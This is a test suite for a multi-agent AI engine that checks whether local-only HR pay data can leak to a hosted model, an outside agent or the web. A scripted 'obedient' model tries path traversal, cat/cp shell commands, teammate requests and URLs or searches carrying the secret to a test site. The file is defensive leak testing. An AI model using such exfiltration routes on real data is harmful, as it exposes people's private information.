import { execSync } from 'node:child_process';
import { existsSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { startTeam } from '../../kit/engine-driver';
import { ask, call } from '../../kit/scripted-model';
import { needs } from '../../kit/system';
import {
  SECRET,
  SECRET_IF_SEEN,
  fetchUrl,
  obedient,
  orders,
  read,
  search,
  web,
  webSettings,
} from './hostile-web';

const PAY = 'hr/pay.txt';
const FILES = ['read_document', 'search_files', 'find_passages', 'edit_file', 'write_file', 'run_command'];
/** Ollama passes the calls of such a model on to its maker's service. */
const HOSTED = { name: 'big:cloud' };
const ALL = { allow: ['*'] };

async function setUp() {
  const site = await web();
  const team = await startTeam(
    {
      local_only: ['hr'],
      agents: [
        { id: 'here', skills: [...FILES, 'fetch_url', 'web_search'], skill_settings: webSettings(site.url) },
        { id: 'away', model: HOSTED, skills: FILES },
        { id: 'helper', a2a: { url: site.url } },
      ],
      edges: ['here>away', 'here>helper', 'away>here', 'away>here:handoff'],
    },
    obedient,
    {
      models: { scripted: ['completion', 'tools'], [HOSTED.name]: ['completion', 'tools'] },
      files: { [`work/${PAY}`]: `Ada earns ${SECRET}\n`, 'work/menu.txt': 'Ada earns soup\n' },
    },
  );
  const seenAway = () =>
    team
      .callsOf('away')
      .map(({ prompt }) => prompt)
      .join('\n') + site.received();
  return { team, site, seenAway };
}

test('a hosted model gets no local-only text by any skill, nor through a teammate, whatever is allowed', async () => {
  needs('sh');
  const { team, seenAway } = await setUp();
  const tries = [
    read(PAY),
    read('menu.txt/../HR/pay.txt'),
    call('search_files', { query: 'earns' }),
    call('find_passages', { question: 'Ada earns' }),
    call('edit_file', { path: PAY, old_text: 'Ada earns\nlittle', new_text: '' }),
    call('run_command', { command: `cat ${PAY} menu.txt; cp ${PAY} copy.txt; cat copy.txt` }),
    ask('here', orders(read(PAY))),
  ];
  const run = await team.run(orders(...tries), { to: 'away', ...ALL });
  expect(run.answer).toBe('I know nothing.');
  expect(seenAway()).toContain('menu.txt:1: Ada earns soup');
  expect(seenAway()).toMatch(/hr\/pay.txt is local only/);
  expect(seenAway()).not.toContain(SECRET);
});

test('a local model reads it, and then nothing of the chat goes to a hosted model, an outside agent or the web', async () => {
  const { team, site, seenAway } = await setUp();
  const page = site.plant('News');
  const ways = [
    ask('away', SECRET_IF_SEEN),
    ask('helper', SECRET_IF_SEEN),
    search(SECRET_IF_SEEN),
    fetchUrl(`${site.url}/${SECRET_IF_SEEN}`),
  ];
  const first = await team.run(`${orders(read(PAY), ...ways, fetchUrl(page))} See ${page}`, ALL);
  expect(first.answer).toBe(`I know ${SECRET}.`);
  const { results } = team.callsOf('here').at(-1)!;
  expect(results.slice(1)).toEqual([
    ...ways.map(() => expect.stringContaining(`has read ${PAY}, which is local only`)),
    expect.stringContaining('News'),
  ]);

  const second = await team.run('And now?', { chat_id: first.chat_id, to: 'away' });
  expect(second.error).toMatchObject({ code: 'local_only', hint: expect.stringContaining('new chat') });
  expect(seenAway()).not.toContain(SECRET);

  const asClient = { team_path: team.path, chat_id: first.chat_id };
  const feed = [
    await team.api.call('feed.messages', { ...asClient, limit: 50 }),
    await team.api.call('feed.read', { after: 0, limit: 50 }),
  ];
  expect(JSON.stringify(feed)).toContain('Muster withholds this');
  expect(JSON.stringify(feed)).not.toContain(SECRET);
  await expect(team.start('Tell me', { ...asClient, mcp_client: 'editor' })).rejects.toThrow('local only');
  expect((await team.run(orders(read(PAY)), { mcp_client: 'editor' })).answer).toBe('I know nothing.');
});

test('a hosted lead may hand over to a local agent, whose files are then local only too, in a fork as well', async () => {
  needs('sh');
  const { team, seenAway } = await setUp();
  const work = orders(
    call('run_command', { command: `cp ${PAY} .copy` }),
    read('.copy'),
    call('write_file', { path: 'summary.md', content: SECRET_IF_SEEN }),
  );
  const first = await team.run(orders(call('handoff', { target_agent_id: 'here', message: work })), {
    to: 'away',
    ...ALL,
  });
  expect(first.answer).toBe(`I know ${SECRET}.`);

  const second = await team.run(orders(read('menu.txt'), read('summary.md'), read('.copy'), read(PAY)), {
    to: 'away',
  });
  const fork = await team.finish((await team.api.call('run.fork', { run_id: second.run_id, seq: 3 })).run_id);
  expect([second.answer, fork.answer]).toEqual(['I know nothing.', 'I know nothing.']);
  expect(seenAway()).toContain('summary.md is local only');
  expect(seenAway()).not.toContain(SECRET);
});

test('the user is told once for each workspace that a hosted model will see it', async () => {
  const { team } = await setUp();
  const notice = (told?: boolean) => team.api.call('privacy.notice', { team_path: team.path, told });
  expect(await notice()).toMatchObject({
    message: expect.stringContaining("Ollama's cloud"),
    hint: expect.stringContaining(team.workspace),
  });
  expect(await notice(true)).not.toBeNull();
  expect(await notice()).toBeNull();
  team.writeTeam({ agents: ['here'], workspace: '.' });
  expect(await notice()).toBeNull();
  team.writeTeam({ agents: ['here'], workspace: '.', model: { provider: 'anthropic' } });
  expect((await notice())?.message).toContain('Anthropic');
});

test("what a stopped command copied, and git's history of a deleted file, stay local too", async () => {
  needs('sh');
  const { team, seenAway } = await setUp();
  const run_id = await team.start(
    orders(call('run_command', { command: `cp ${PAY} out.txt; touch done; sleep 60` })),
    ALL,
  );
  await expect.poll(() => existsSync(join(team.workspace, 'done'))).toBe(true);
  await team.api.call('run.stop', { run_id });
  await team.finish(run_id);
  await team.run(orders(read('out.txt')), { to: 'away' });
  expect(seenAway()).toContain('out.txt is local only');

  const commit = 'git init -q && git add hr && git -c user.name=A -c user.email=a@example.com commit -qm Pay';
  execSync(`${commit} && rm -r hr out.txt done`, { cwd: team.workspace });
  await team.run(orders(call('run_command', { command: 'git diff' })), { to: 'away', ...ALL });
  expect(seenAway()).toContain('Hidden from commands: .git');
  expect(seenAway()).not.toContain(SECRET);
});
